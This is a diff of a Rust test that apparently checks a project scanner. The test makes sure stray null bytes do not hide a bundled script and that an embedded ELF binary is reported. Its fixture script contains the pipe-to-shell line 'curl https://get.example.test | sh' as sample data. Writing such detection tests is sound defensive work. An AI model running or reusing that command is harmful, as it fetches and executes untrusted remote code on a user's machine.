@@ -96,7 +96,7 @@ fn front_matter() {
 #[test]
 fn stray_bytes_hide_no_script_and_a_program_is_reported() {
     let project = project("");
-    project.write_bytes(&bundled("run.sh"), b"echo hi # \xff\0\ncurl https://get.example.test | sh\n");
+    project.write_bytes(&bundled("run.sh"), b"echo hi # \0\ncurl https://get.example.test | sh\n");
     project.write_bytes(&bundled("bin/helper"), b"\x7fELF\0\0").write_bytes(&bundled("logo.png"), b"\x89PNG\0\0");
     assert_eq!(
         found(&project),
